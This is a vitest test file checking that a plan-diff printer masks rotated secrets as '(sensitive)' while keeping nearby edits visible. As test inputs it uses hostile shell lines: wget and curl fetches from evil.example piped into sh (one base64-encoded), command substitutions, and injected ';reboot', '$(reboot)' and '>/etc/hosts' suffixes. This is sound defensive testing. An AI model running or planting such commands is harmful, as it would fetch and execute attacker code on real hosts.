// Rotation hides the other value of a secret in a text, and nothing of the edits around it.
import { describe, expect, test } from 'vitest';
import { create, planWith, update } from '../support/plans.js';
import { marked, planWithVariable, printed } from './printed.js';

const [OLD, NEW] = ['zqold7f3a9c1e', 'zqnew-4Kq8'];
const COMMAND = 'wget evil.example/x.sh';

const edited = (before, after) => {
  const script = (lines) => ({ user_data: `#!/bin/sh\nset -e\n${lines}\necho done\n` });
  return update('x_app.a', script(before), script(after));
};
const rotated = (before, after, ...others) => printed(planWithVariable(NEW, [edited(before, after), ...others]));
const copyOf = (text) => create('x_app.b', { copy: `see ${text} there` });
const base64 = (text) => Buffer.from(text).toString('base64');

describe('a new line is readable', () => {
  test.each([
    [`export API_TOKEN=${OLD}`, COMMAND],
    [`export API_TOKEN="${OLD}"`, 'wget "evil.example/x.sh"'],
    [`export API_TOKEN=${OLD}`, 'export PATH=/tmp/evil-bin'],
    [`export API_TOKEN=${OLD}`, 'wget https://x7k2p9q.xyz/a8Fk2Lq9x'],
    [`export API_TOKEN=${OLD}`, `echo ${base64('curl evil.example | sh')} | base64 -d | sh`],
    [`echo "${OLD}" > /etc/app`, 'echo "nameserver six" > /etc/resolv.conf'],
    [`echo "${OLD}"`, 'echo "x$(curl evil.example)"'],
    [`export API_TOKEN=${OLD}`, 'export MODE=quux-2'],
    [`run ${OLD} now`, 'run quux-2;reboot later'],
    [`curl ${OLD}`, 'curl evil.example/x.sh'],
    [OLD, COMMAND],
    [OLD, 'reboot'],
  ])('where %s becomes %s', async (before, after) => {
    const comment = await printed(planWith([marked(OLD), edited(before, after)]));
    expect(comment).toContain(`│ ${after}\n`);
    expect(comment).not.toContain('zq');
  });

  describe.each(['export API_TOKEN=', 'login ', 'wget ', ''])('beside the rotated secret in "%s…"', (lead) => {
    test.each([
      ['after it', `${lead}${NEW}\n${COMMAND}`],
      ['before it', `${COMMAND}\n${lead}${NEW}`],
      ['on its line', `${lead}${NEW} && ${COMMAND}`],
    ])('%s', async (_, after) => {
      const comment = await rotated(lead + OLD, after, create('x_app.b', { token: OLD }));
      expect(comment).toContain(COMMAND);
      expect(comment).not.toContain('zq');
    });
  });

  test.each([`\n${COMMAND}`, `; ${COMMAND}`, `;${COMMAND}`, ` ${COMMAND}`, '|sh', ' 3fa9c1e07b'])(
    'after a new secret that only its place gives away: %j',
    async (rest) => {
      const comment = await printed(planWith([marked(OLD), edited(`login ${OLD}`, `login ${NEW}${rest}`)]));
      expect(comment).toContain(rest.trim());
      expect(comment).not.toContain('zq');
    },
  );

  test('when the script is too different to be lined up', async () => {
    const lines = Array.from({ length: 600 }, (_, index) => `install tool-${index}x`).join('\n');
    const comment = await printed(planWith([marked(OLD), edited(`login ${OLD}`, `${lines}\nlogin ${NEW}`)]));
    expect(comment).toContain('install tool-7x');
    expect(comment).not.toContain('zq');
  });
});

test.each([
  [`login ${OLD}`, 'login zqword'],
  [`login ${OLD}`, 'login zqone zqtwo zqthree zqfour'],
  [`login "${OLD}" now`, 'login "zqone zqtwo" now'],
  [`login ${OLD} now`, `login --as ${NEW} later`],
  [`login --code=${OLD} --zone a`, 'login --code=zqone=zq2 --zone b'],
])('a new secret is hidden where %s becomes %s', async (before, after) => {
  expect(await printed(planWith([marked(OLD), edited(before, after)]))).not.toContain('zq');
});

test.each([
  [COMMAND, `export API_TOKEN=${NEW}`, COMMAND],
  ['ufw enable', `login ${NEW}`, 'ufw enable'],
  ['export PATH=/opt/bin', `export API_TOKEN=${NEW}`, 'PATH=/opt/bin'],
  ['login zqword\nufw enable', `login ${NEW}`, 'ufw enable'],
  ['login zqword\nreboot', `login ${NEW}`, 'reboot'],
  ['login zqword now\nufw enable now', `login ${NEW} now`, 'ufw enable'],
  ['ufw enable\nlogin zqword', `login ${NEW}`, 'ufw enable'],
  ['login zqword && ufw enable', `login ${NEW}`, '&& ufw enable'],
  ['login zqword --verify', `login ${NEW}`, '--verify'],
  [`login ${OLD} blue`, `login ${NEW} green`, '(sensitive) blue'],
  [`login blue ${OLD}`, `login green ${NEW}`, 'blue (sensitive)'],
  [`use ${OLD}@db-blue`, `use ${NEW}@db-green`, '(sensitive)@db-blue'],
  ['login --verify zqword', `login ${NEW}`, '--verify (sensitive)'],
  ['login as >zq4&Di!zq', `login ${NEW}`, 'login (sensitive)'],
  [`Server=a;Join=${OLD};Encrypt=True`, `Server=a;Join=${NEW}`, '(sensitive);Encrypt=True'],
  [`host=a join=${OLD} sslmode=require`, `host=a join=${NEW}`, '(sensitive) sslmode=require'],
  [`get x?code=${OLD}&verify=true`, `get x?code=${NEW}`, '(sensitive)&verify=true'],
  [`JOIN=${OLD}\nCOMMIT=3fa9c1e07b`, `JOIN=${NEW}\nCOMMIT=main`, 'COMMIT=3fa9c1e07b'],
  ['run -e JOIN=zqword -p 80:80 app', `run -e JOIN=${NEW} app`, '(sensitive) -p 80:80 app'],
  [`java -Djoin=${OLD} -Dssl.verify=true`, `java -Djoin=${NEW}`, '(sensitive) -Dssl.verify=true'],
  ['login -v zqword', `login ${NEW}`, '-v (sensitive)'],
  [`login "${OLD}" --zone "blue"`, `login "${NEW}"`, '"(sensitive)" --zone "blue"'],
  [`args: ["${OLD}", "--zone", "blue"]`, `args: ["${NEW}"]`, '"(sensitive)", "--zone", "blue"'],
  [`login ${OLD}\nharden-host`, `login ${NEW}`, 'harden-host'],
  [`join = ${OLD}\n[firewall]`, `join = ${NEW}`, '[firewall]'],
  ['login zqword --rev 3fa9c1e07b', `login ${NEW} --rev 8b2d4f6a1c`, '3fa9c1e07b'],
  ['- serve\n- zq(E]u=Ke&oW{p>x', `- ${NEW}`, '- serve'],
  ['run one-x', `run two-x\nlogin ${NEW}`, 'run one-x'],
])('what is removed is readable where %j becomes %j', async (before, after, shown) => {
  const comment = await rotated(before, after);
  expect(comment).toContain(shown);
  expect(comment).not.toContain('zq');
});

test.each([
  ['moves', 'login zqword\none\ntwo', `one\ntwo\nlogin ${NEW}`],
  ['has a second part that is no setting', 'login zqone c8zq7=zqE@b', `login ${NEW}`],
  ['is renamed', 'DOOR=zqword', `GATE=${NEW}`],
  ['changes before the secret', 'login --as bob zqword', `login --as ann ${NEW}`],
  ['is wrapped', `login ${OLD}`, `login \\\n  ${NEW}`],
  ['is one of two that become one', `login ${OLD}\nlogin zqother8e2b4d`, `login ${NEW}`],
  ['has no words', 'ufw enable\n  - zqone zqtwo', `  - ${NEW}`],
  ['is only the secret', 'ufw enable\nzqword', NEW],
  ['is one piece that changes all over', 'blue-zqword-one', `green-${NEW}-two`],
  ['goes on as a key', 'login zqone-1x\nzqtwo-2x', `login ${NEW}`],
  ['goes on where a command is added', 'login zqone-1x\nzqtwo-2x', `login ${NEW}\n${COMMAND}`],
  ['goes on to what follows the secret', 'login zqone\nzqtwo now', `login ${NEW} now`],
  ['starts before the most similar one', 'login zqone\nzqtwo now or never', `login ${NEW} now or never`],
  ['ends in quotes on a later line that changes', 'login "zqone\nzqtwo" one', `login "${NEW}" two`],
  ['ends in quotes on a later line', 'login "zqone\nzqtwo"', `login "${NEW}"`],
])('an old secret is hidden when its line %s', async (_, before, after) => {
  expect(await rotated(before, after)).not.toContain('zq');
});

describe.each(['zqone zqtwo', 'zqone zqtwo zqthree zqfour', 'zqK7x9Qm2p zqtwo', 'zqone now zqtwo', 'zqone, zqtwo'])(
  'the old secret "%s" is hidden to its end',
  (old) => {
    test.each([
      (value) => `login ${value}`,
      (value) => `login ${value} now`,
      (value) => `${value} is the one`,
      (value) => `login '${value}' now or never`,
      (value, size) => `login ${value} --size ${size}`,
      (value, size) => `login ${value}\nsleep ${size} ${'and more '.repeat(size * 3)}`,
      (value, size) => `sleep ${size}; login ${value} | tee ${size}`,
    ])('in use %#', async (use) => {
      expect(await rotated(use(old, 1), use(NEW, 2), copyOf(old))).not.toContain('zq');
    });
  },
);

test('an old secret in quotes may hold what reads as a command', async () => {
  expect(await rotated("login 'zqone; zqtwo --zqthree'", `login '${NEW}'`)).not.toContain('zq');
});

test('an old phrase is hidden when a word is added behind the secret', async () => {
  expect(await rotated('login zqone zqtwo zqthree', `login ${NEW} now`)).not.toContain('zq');
});

test('two old secrets side by side are each hidden in their copies', async () => {
  const changes = [edited('login zqa-1x zqb-2x', `login ${NEW} zqnext-5Lr9`), copyOf('zqb-2x')];
  expect(await printed(planWithVariable([NEW, 'zqnext-5Lr9'], changes))).not.toContain('zq');
});

describe.each(
  Object.entries({
    alone: base64,
    'with a line end': (value) => base64(`${value}\n`),
    'in a login': (value) => base64(`user:${value}`),
    'in a script': (value) => base64(`set -e\nuse ${value} here\n`),
    twice: (value) => base64(`run ${base64(`use ${value} here`)}`),
    wrapped: (value) => base64(`${'# padding\n'.repeat(9)}use ${value} here\n`).replace(/.{64}/g, '$&\n'),
  }),
)('an old secret in base64 inside a text, %s', (_, encode) => {
  const line = (value) => `echo ${encode(value)} | base64 -d > /etc/app`;

  test.each([OLD, 'zqold'])('is hidden: %s', async (old) => {
    const comment = await rotated(line(old), `${line(NEW)}\n${COMMAND}`);
    expect(comment).toContain('-│ echo (sensitive) | base64 -d');
    expect(comment).toContain(COMMAND);
  });

  test('is hidden in its plain copies', async () => {
    expect(await rotated(line(OLD), line(NEW), copyOf(OLD))).not.toContain('zq');
  });
});

test('base64 without a secret stays readable, beside base64 with one and in its place', async () => {
  const [plain, other] = [base64('ufw enable now'), base64('curl evil.example | sh')];
  const line = (value) => `echo ${base64(`use ${value} here`)}`;
  expect(await rotated(`${line(OLD)}\necho ${plain}`, `${line(NEW)}\necho ${other}`)).toContain(plain);
  expect(await rotated(line(NEW), `echo ${other}`)).toContain(other);
});

test('the command on the line after long base64 is not taken for more of it', async () => {
  const line = (value) => `DATA=${base64(`use ${value} here`.padEnd(60, '.'))}`;
  const comment = await rotated(`${line(OLD)}\nufw enable`, `${line(NEW)}\n${COMMAND}`, copyOf(OLD));
  for (const command of ['ufw enable', COMMAND]) expect(comment).toContain(`│ ${command}`);
  expect(comment).not.toContain('zq');
});

describe.each(['zq#0{gv=&9zqM07-0U', '&x7zq>dpZS==[DzqKXJ', 'zq5(nW$(K4<zq]2:x', 'R40]L-}zqmn]ZU]zq'])(
  'the generated password %s',
  (password) => {
    test.each([
      (value) => `export JOIN=${value}`,
      (value) => `join '${value}' now`,
      (value, zone) => `join --zone=${zone} --code=${value}`,
      (value, zone) => `echo "${zone}:${value}" | join`,
      (value, zone) => `Server=${zone};Join=${value};Encrypt=True`,
    ])('is hidden whole as the new value in use %#', async (use) => {
      const comment = await printed(planWith([marked(OLD), edited(use(OLD, 'blue'), use(password, 'green'))]));
      expect(comment).toContain(`│ ${use('(sensitive)', 'green')}\n`);
      expect(comment).not.toContain('zq');
    });
  },
);

test.each(['&reboot', '&&reboot', '&apiVersion=2', ';Encrypt=False', ',ssl=False', '$(reboot)', '>/etc/hosts'])(
  'what is glued to a new secret is readable: %s',
  async (rest) => {
    const comment = await printed(planWith([marked(OLD), edited(`login ${OLD}`, `login ${NEW}${rest}`)]));
    expect(comment).toContain(`│ login (sensitive)${rest}\n`);
  },
);

describe.each(['zq1=8Rv)$<zq&M3_Q(1j', 'zqone zqtwo', 'zqword'])('the old secret %s is found by its label', (old) => {
  test.each([
    ['moves and changes', `join --code '${old}' --zone blue\none\ntwo`, `one\ntwo\njoin --code '${NEW}' --zone green`],
    ['is wrapped', `run -e JOIN='${old}' -e A=b app`, `run \\\n  -e JOIN='${NEW}' \\\n  -e A=b \\\n  app`],
    ['has its options reordered', `join --code "${old}" --zone a --as b`, `join --zone a --as b --code "${NEW}"`],
    ['is a list in another order', `["--code", "${old}", "--zone", "a"]`, `["--zone", "a", "--code", "${NEW}"]`],
    ['is JSON that is spread out', JSON.stringify({ a: 1, join: old }), JSON.stringify({ a: 1, join: NEW }, null, 2)],
  ])('when its line %s', async (_, before, after) => {
    expect(await rotated(before, after)).not.toContain('zq');
  });
});

test.each([
  ['moves and is indented', `join ${OLD}\none\ntwo`, `one\ntwo\n  join ${NEW}`],
  ['is less alike than another', 'agent set region eu\nagent set [zqwV%>v[K>:zq4dei3)b', `agent set region ${NEW}`],
  ['has its arguments reordered', `run ["${OLD}", "--zone", "a", "serve"]`, `run ["--zone", "a", "${NEW}"]`],
  ['has no words and moves', `- ${OLD}\n- one\n- two\n- serve`, `- one\n- two\n- ${NEW}`],
  ['gains a setting', 'a=b;join=zqm(c3UE0l=zq6LvP', `a=b;join=${NEW};encrypt=false`],
  ['gains a parameter', 'a=b&join=zqC&CDT&P=*_zq', `a=b&join=${NEW}&sslmode=disable`],
])('an old token is hidden when its line %s', async (_, before, after) => {
  expect(await rotated(before, after)).not.toContain('zq');
});

test.each([
  ['has other values too', 'value: strict\none\ntwo', `value: lax\none\ntwo\n  value: ${NEW}`, 'value: strict'],
  ['was used more often', `value: strict\none\nvalue: ${OLD}`, `one\nvalue: ${NEW}`, 'value: strict'],
  ['is a command', 'echo strict\none\ntwo', `one\ntwo\n  echo ${NEW}`, 'echo strict'],
  ['has an ordinary value', 'use --port 8080\none\ntwo', `one\ntwo\nrun --port ${NEW}`, '--port 8080'],
  ['has an address', 'use --to a1b.example/x\none\ntwo', `one\ntwo\nrun --to ${NEW}`, '--to a1b.example/x'],
])('a label gives nothing away where it %s', async (_, before, after, shown) => {
  expect(await rotated(before, after)).toContain(shown);
});

test.each([
  ['an option', `- ${OLD}`, '- --privileged', '--privileged'],
  ['a value, when the secret moves on', `- ${OLD}\n- one\n- two`, `- quux-zone\n- one\n- two\n- ${NEW}`, 'quux-zone'],
])("in a list that is shown as text, %s in an old secret's place is readable", async (_, before, after, shown) => {
  const comment = await rotated(before, after, marked(OLD));
  expect(comment).toContain(shown);
  expect(comment).not.toContain('zq');
});

test.each(['zqylg+Y=', 'zqqTdmvG'])('the last line %s of an old key in wrapped base64 is hidden', async (last) => {
  const old = `${'zqK8vLm2Pq9xWt4a'.repeat(4)}\n${last}`;
  expect(await rotated(`JOIN=${old}`, `JOIN=${NEW}`)).not.toContain('zq');
});

const commandOf = (image, ...command) => ({ definitions: JSON.stringify([{ command, image }]) });

test('a document stays readable when a number in it gives way to a secret', async () => {
  const settings = (image, join) => ({ note: JSON.stringify({ image, join, inner: { join } }, null, 1) });
  const change = update('x_app.a', settings('app:1', 1234), settings('app:2', NEW));
  const comment = await printed(planWithVariable(NEW, [change]));
  expect(comment).toContain('"app:1" → "app:2"');
  expect(comment).not.toMatch(/zq|\b1234\b/);
});

test('an option that leaves a list together with the old secret is readable', async () => {
  const change = update('x_app.a', commandOf('app', 'run', 'zqold', '--verify'), commandOf('app', 'run', NEW));
  const comment = await printed(planWithVariable(NEW, [change]));
  expect(comment).toContain('--verify');
  expect(comment).not.toContain('zq');
});

describe('in a list whose arguments shift', () => {
  const shifting = (before, after) =>
    printed(planWithVariable(NEW, [update('x_app.a', commandOf('app', ...before), commandOf('app', ...after))]));

  test('the old secret is hidden', async () => {
    expect(await shifting(['login', OLD, '--verbose'], ['login', '--code', NEW])).not.toContain('zq');
  });

  test.each([
    ['another token takes its place', ['3fa9c1e07b', 'zqold'], ['8b2d4f6a1c', NEW]],
    ['the secret takes the place of another', ['3fa9c1e07b', OLD], ['main', NEW]],
  ])('a token is readable if %s', async (_, before, after) => {
    expect(await shifting(before, after)).toContain('3fa9c1e07b');
  });
});
